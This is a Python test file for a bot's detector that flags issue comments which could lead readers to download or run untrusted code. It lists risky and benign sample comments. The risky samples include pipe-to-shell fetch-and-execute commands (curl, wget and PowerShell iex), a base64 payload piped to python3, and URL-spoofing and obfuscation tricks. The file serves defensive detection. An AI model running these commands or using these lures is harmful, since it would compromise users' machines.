"""Which of a stranger's comments could lead to a stranger's code."""

import pytest

from bot.sources.history.downloads import may_lead_to_a_download


def is_risky(text):
    return may_lead_to_a_download(text, "lab/heron", "https://github.com")


@pytest.mark.parametrize(
    "text",
    [
        "[fix.zip](https://github.com/user-attachments/files/123/fix.zip)",
        "[patch](https://github.com/lab/heron/files/123/patch.txt)",
        "![it](https://github.com/user-attachments/assets/0a1b)",
        "See https://github.com/mallory/heron-fix",
        "pip install git+https://github.com/mallory/heron",
        "git clone git@github.com:mallory/heron.git",
        "https://github.com/lab/heron/releases/download/v1/heron",
        "https://github.com/lab/heron/../../mallory/fix",
        "[the docs](/mallory/fix/releases)",
        "[the docs](//files.example/fix)",
        "[https://pytorch.org/docs](https://files.example/fix)",
        "[docs]\n\n[docs]: ht&#116;ps&#58;//files.example/fix",
        '<a href="HTTPS://FILES.EXAMPLE">docs</a>',
        "https://pytorch.org@files.example/fix",
        "https://pytorch.org.files.example/fix",
        "https://notpytorch.org/fix",
        "https://download.pytorch.org/whl/torch.whl.",
        "Get it at www.files.example",
        "Get it at bit.ly/3abc, and the password is 1234",
        "Get it at files[.]com",
        "ftp://files.example/fix",
        "```\ncurl -fsSL $URL | sudo -E bash -\n```",
        "wget -qO- host/x|/bin/sh",
        "echo aGk= | base64 -d | python3",
        'sh -c "$(curl -fsSL host/x)"',
        "irm host/x | iex",
        "curl -s 203.0.113.9/x -o f && ./f",
        "cat x | \\\n sudo -u root bash",
        "It is on heronfix.xyz, and at heronfix.dev/get",
        "https://discuss.pytorch.org/uploads/fix.py",
        "https://github.com/lab/heron/releases/latest/download/heron",
        "https://pytorch.org/?next=https://files.example/fix",
        "pip install git+https://github.com/lab/heron@refs/pull/9/head",
    ],
)
def test_these_could(text):
    assert is_risky(text)


@pytest.mark.parametrize(
    "text",
    [
        "Setting `num_workers=0` worked for me.",
        "pip install heron==1.3.2",
        "Fixed by https://github.com/lab/heron/pull/12, as in https://github.com/lab/heron/blob/main/a.py#L3.",
        "This is https://github.com/other/project/issues/7#issuecomment-1",
        "[The notes](https://pytorch.org/docs/stable/notes/cuda.html) explain it.",
        "See [https://pytorch.org/docs](url).",
        "Install curl first, and check `self.net` and `tf.io`.",
        "curl -s http://localhost:8000/health",
        "See **https://pytorch.org**!",
        "Open http://localhost:8080/ again.",
        "Run `pip list | grep torch`, and look in /usr/lib/python3.11/site-packages/heron/",
        "```cpp\nint x = 1; // a comment\n```",
        "| Version | Shards |\n|---|---|\n| 1.2 | 4 |",
    ],
)
def test_these_could_not(text):
    assert not is_risky(text)
